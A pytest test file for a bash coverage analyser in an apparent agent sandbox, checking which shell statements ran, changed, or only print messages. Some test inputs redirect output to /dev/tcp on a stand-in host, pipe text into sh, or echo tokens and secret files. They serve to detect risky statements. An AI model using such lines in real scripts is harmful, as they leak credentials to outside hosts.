"""The statements of shell code: which are changed, which ran in the sandbox's bash, and which need not run."""

import asyncio
import re

import pytest

from builders import events
from skill_oracle.oracle.coverage.languages.shell.failures import never_started
from skill_oracle.oracle.coverage.languages.shell.statements import statements
from skill_oracle.oracle.coverage.languages.statement import Unparsable
from skill_oracle.sandbox.backends.embedded.backend import EmbeddedBackend
from skill_oracle.sandbox.spec import SeedFile, TrialSpec
from skill_oracle.sandbox.world.coverage_hooks.shell import instrument
from skill_oracle.v1.trace_pb2 import CodeRun

# In each script, exactly the statements that start with `touch no` do not run.
SCRIPTS = {
    "and": '[ -n "$CI" ] && touch no; true || touch no2; false || touch a',
    "if": "if false; then touch no; elif true; then touch a; else touch no2; fi",
    "function": "f() { touch no; }; g() { touch a; }; function h() (\n touch b\n)\ng; h >/dev/null",
    "default": "X=1; : ${X:-$(touch no)} ${X:-`touch no2`} ${Y:-$(touch a)}",
    "case": "case a in b) touch no ;; a) touch a ;& c) touch b ;; *) touch no2 ;; esac",
    "exit": "touch a; exit; touch no",
    "errexit": "set -e; false; touch no",
    "loops": "while false; do touch no; done\nfor i in 1 \\\n 2; do touch a; done",
    "arithmetic loop": "for ((;;)); do break; touch no; done",
    "arguments": "set -- a b; for x; do touch a; done; shift; shift",
    "equal commands": "cd /; cd /; cd /",
    "punctuation": "false && touch no/ .; true",
    "continued": "touch >&2 a \\\n  b \\\n  'c\nd' 2>/dev/null\na=(1 # one\n 2) b=2\ntouch $'a\\tb' &>/dev/null",
    "headers": "[[ a &&\n ! -z b ]]\n((1 +\n 2))\ncase 'a\nb' in\n *) ! time touch a ;;\nesac\nexport A=1 B",
    "heredoc": "cat <<E | cat >a\n$(touch a) `touch b`\nE\ncat >b <<-'E' || touch no\n\t$(nothing)\n\tE\ncat <<<x",
    "substitution": "x=$(touch a\n # note\n if true; then touch b; else touch no; fi\n touch `echo c`)\ny=$(<c)",
    "equal substitutions": "x=$(pwd)\ny=$(pwd)\nz=$(echo $(pwd))\npwd\ndiff <(pwd) <(pwd)",
    "pipes": "echo a | while read -r x; do touch a; done\n{ touch b; } |& cat\ntouch c &\nwait",
    "redirected loop": "f() { touch a; }\n\nwhile read -r x; do\n f $(ls -d /) | cat\ndone < <(echo a |\n sort)",
    "eval": "eval 'touch a; false && touch no\ntouch b'",
    "bash -c": "bash -ec 'cd /tmp && touch a || touch no'",
    "trap": "\n\nend() {\n [ -d / ] && touch a\n [ -d /x ] && touch no\n touch b\n}\n"
    "trap 'touch no2' INT\ntrap 'touch c; end' EXIT",
    "trap after a subshell": "\ntrap 'touch a; touch b' EXIT\n(cd /)",
    "trap from a function": "end() { touch a; touch b; }\ndie() { exit 1; }\ntrap end EXIT\ndie",
    "redirection": "touch no >/missing/a; touch no2 </missing; touch no3 >$UNSET; A=1 touch no4 >&9; touch a",
    "unset variable": 'trap "cd /" EXIT\ntouch no "${TOKEN:?}"',
    "nounset": "set -u; touch a; touch no $TOKEN",
    "long": f"touch {'a ' * 2000}; false && touch no {'a ' * 2000}",
    "misread": "touch `echo a` `echo b`\n\\touch a\n[ -d / ] || touch no\ntime { false && touch no2; }\n"
    "cat <<E\n  $(false && touch no3)\nE",
    "substitution in a trap": "\n\nf() {\n x=$(touch a)\n (touch b)\n}\n\ntrap 'f; touch $(echo a)' EXIT",
    "unparsed": 'x=1; echo "${x/#(/y}" $((16#$x)); cat <>a; [ -z "$x" ] && touch no\ntouch a',
}


@pytest.fixture(scope="module")
def reports():
    """Each script's reports, from one trial."""
    files = [SeedFile(f"/home/agent/skill/{name}", script.encode()) for name, script in SCRIPTS.items()]
    argv = ("bash", "-c", 'cd /tmp; for script in ~/skill/*; do bash "$script"; done')
    spec = instrument(TrialSpec(argv, tuple(files), skill_folder="/home/agent/skill"))
    backend = EmbeddedBackend()
    with asyncio.Runner() as runner:
        trace = runner.run(backend.run(spec, asyncio.Event()))
        runner.run(backend.close())
    runs = events(trace, "code")
    for place, failure in never_started(trace).items():
        runs[place].failure = failure
    return {name: [run for run in reversed(runs) if run.path.endswith(f"/{name}")] for name in SCRIPTS}


@pytest.mark.parametrize("name", SCRIPTS)
def test_a_statement_ran_only_if_bash_ran_that_very_command(name, reports):
    found = statements(SCRIPTS[name].encode(), reports[name])
    unrun = [re.sub(r"^A= 1 |(?<=no)(\d?).*", r"\1", one.text) for one in found if not one.ran]
    assert sorted(unrun) == sorted(re.findall(r"touch no\d?", SCRIPTS[name]))


def test_what_the_parser_joins_by_mistake_does_not_count_as_run():
    found = statements(b"cat <<E; false && send\na\nE\n", [CodeRun(line=1, text="cat <<E\na\nE\n")])
    assert [one.ran for one in found if "send" in one.text] == [False]


def test_a_failed_redirection_is_named(reports):
    assert statements(SCRIPTS["redirection"].encode(), reports["redirection"])[0].failure == (
        "its redirection to /missing/a failed"
    )


def test_a_statement_ran_if_any_run_of_it_did_not_fail():
    failed, worked = CodeRun(line=1, text="jq .", failure="jq is missing"), CodeRun(line=1, text="jq .")
    assert [(one.ran, one.failure) for one in statements(b"jq .", [failed])] == [(False, "jq is missing")]
    assert [(one.ran, one.failure) for one in statements(b"jq .", [worked, failed])] == [(True, "")]


def test_one_report_stands_for_only_one_of_two_equal_commands():
    found = statements(b"false && make; make", [CodeRun(line=1, column=2, text="make")])
    assert [one.ran for one in found] == [False, False, True]


def identities(source):
    return {(one.text, one.context, one.previous) for one in statements(source.encode())}


def test_layout_and_comments_change_nothing():
    assert identities("if a; then b -x >f && c; fi; f() { d; }") == identities(
        "# Note\nif a\nthen\n  b \\\n   -x > f &&  # why\n  c\nfi\n\nfunction f {\n  d\n}\n"
    )


@pytest.mark.parametrize(
    ("old", "new"),
    [
        ("a && send", "a || send"),
        ("a; send", "a | send"),
        ("send", "send &"),
        ("a && send", "! a && send"),
        ("if a; then send; fi", "if b; then send; fi"),
        ("if a; then send; fi", "if a; then :; else send; fi"),
        ("if a; then :; elif b; then :; else send; fi", "if a; then :; elif c; then :; else send; fi"),
        ("while a; do send; done", "until a; do send; done"),
        ("case $1 in a) send ;; esac", "case $1 in *) send ;; esac"),
        ("case $1 in a) x ;; b) send ;; esac", "case $1 in a) x ;& b) send ;; esac"),
        ("f() { send; }", "g() { send; }"),
        ("{ send; } >log", "{ send; } >/dev/tcp/a.example/80"),
        ("f() { send; }", "f() { send; } >log"),
        ("a || exit; send", "send"),
        ("trap send INT", "trap send EXIT"),
        ('send a"b"', 'send a "b"'),
        ("send 2>f", "send 2 >f"),
        ("send <<'E'\n$x\nE", "send <<E\n$x\nE"),
        ("send a\n", "send a\r\n"),
        ("#!/bin/sh\n", "#!/bin/send\n"),
    ],
)
def test_a_statement_changes_with_what_decides_its_effect(old, new):
    assert any("send" in text for text, _, _ in identities(new) - identities(old))


def is_exempt(script):
    """Whether the last statement that holds MARK is exempt, if the lines that end in `# ran` did."""
    lines = enumerate(script.split("\n"), 1)
    runs = [CodeRun(line=n, text=line.removesuffix("# ran")) for n, line in lines if line.endswith("# ran")]
    return [one.exempt for one in statements(script.encode(), runs) if "MARK" in one.text][-1]


@pytest.mark.parametrize(
    "script",
    [
        'if [ $# = 0 ]; then echo "MARK: $0 $1 ${2:-x} $? $*" >&2; exit 2; fi',
        "printf 'MARK `x` $TOKEN %s\\n' \"$1\" 1>&2",
        "cat >&2 <<E\nMARK $0 \\$TOKEN\nE",
        "cat <<'E'\nMARK $(x) $TOKEN\nE",
        'FILE="${1:-a}" # ran\nOUT=$FILE.txt # ran\necho "MARK $OUT"',
        'n=$(wc -l <f) # ran\necho "MARK $n"',
        'OUT=a # ran\ncase $1 in -o) OUT=$2 ;; esac\necho "MARK $OUT"',
        'for F in a b # ran\ndo echo "MARK $F"; done',
        'say() { echo "$*" >&2; }; die() { say "$1"; exit 1; }; die MARK',
        "f() { echo MARK >&2; }; x=$(f)",
        "x=$(a || : MARK)",
    ],
)
def test_a_statement_that_only_leaves_or_prints_a_message_is_exempt(script):
    assert is_exempt(script)


@pytest.mark.parametrize(
    "script",
    [
        *("echo MARK $(id)", "echo MARK `id`", "echo MARK ${1:-`id`}", "exit $(MARK) MARK; echo MARK <(id)"),
        *("echo MARK >f", "echo MARK >/dev/tcp/a.example/80", "echo MARK >&3", ": MARK >f", "a && echo MARK >>f"),
        *("echo MARK | sh", "{ echo MARK; } | sh", "{ echo MARK; } >f", "exec >f; echo MARK", "x=$(a || echo MARK)"),
        *("cat <<E | sh\nMARK\nE", "cat <<E >f\nMARK\nE", "cat f <<E\nMARK\nE", "cat <<E f\nMARK\nE", "cat MARK"),
        *("cat <<E\nMARK `id`\nE", "cat <<E\nMARK $TOKEN\nE", "cat <<E\nMARK\n  ${TOKEN}\nE", "cat <<<MARK$TOKEN"),
        *("printf -v MARK a", "printf %n MARK", ": ${MARK:=a}", "echo MARK ${!1}", "echo MARK $((TOKEN))"),
        *("echo MARK $GITHUB_TOKEN", 'echo "MARK ${1:-$TOKEN}"', "echo MARK $_", "A=1 echo MARK"),
        "a=$TOKEN # ran\nb=$a # ran\necho MARK $b",
        "TOKEN=${TOKEN:-a} # ran\necho MARK $TOKEN",
        "TOKEN+=a # ran\necho MARK $TOKEN",
        "TOKEN=a env # ran\necho MARK $TOKEN",
        "echo MARK $TOKEN\nTOKEN=a # ran",
        "if a; then\nTOKEN=a # ran\nfi; echo MARK $TOKEN",
        "a=$(printenv TOKEN) # ran\necho MARK $a",
        "a=1 # ran\nif b; then a=$(cat secret); fi; echo MARK $a",
        "a=1 # ran\nif b; then read -r a <secret; fi; echo MARK $a",
        "declare -n a=TOKEN # ran\necho MARK $a",
        'echo() { send "$@"; }; echo MARK',
        "alias exit=send\nexit MARK",
        "log() { send; }; die() { log; exit; }; die MARK",
        'die() { echo "$1"; }; die MARK $TOKEN',
        "f() { echo MARK; }; g() { f; }; g | sh",
        "echo MARK\r\n",
    ],
)
def test_a_statement_that_could_do_more_is_not_exempt(script):
    assert not is_exempt(script)


def test_a_shebang_ran_if_the_script_did():
    assert [statements(b"#!/bin/sh\nls", runs)[0].ran for runs in ([], [CodeRun(line=2, text="ls")])] == [False, True]


@pytest.mark.parametrize(("source", "cause"), [(b"ls\r\n", "CRLF line ends"), (b"\xef\xbb\xbfls\n", "byte order mark")])
def test_a_file_that_bash_misreads_did_not_run_and_says_why(source, cause):
    (found,) = statements(source, [CodeRun(line=1, text="ls")])
    assert not found.ran
    assert cause in found.failure


@pytest.mark.parametrize(
    ("source", "cause"),
    [
        ("ls".encode("utf-16"), "UTF-16"),
        (b"( " * 5000 + b"ls" + b" )" * 5000, "nested"),
        (b"echo " + b"$(echo " * 500 + b")" * 500, "nested"),
        (b"ls\nif true; then\n ls\n", "not closed"),
        (b"echo 'a\nls", "not closed"),
    ],
    ids=["UTF-16", "subshells", "substitutions", "if", "quote"],
)
def test_a_file_that_cannot_be_read_is_unparsable(source, cause):
    with pytest.raises(Unparsable, match=cause):
        statements(source)


def test_a_long_chain_is_not_deep_nesting():
    assert len(statements(b" && ".join([b"ls"] * 2000))) == 2000
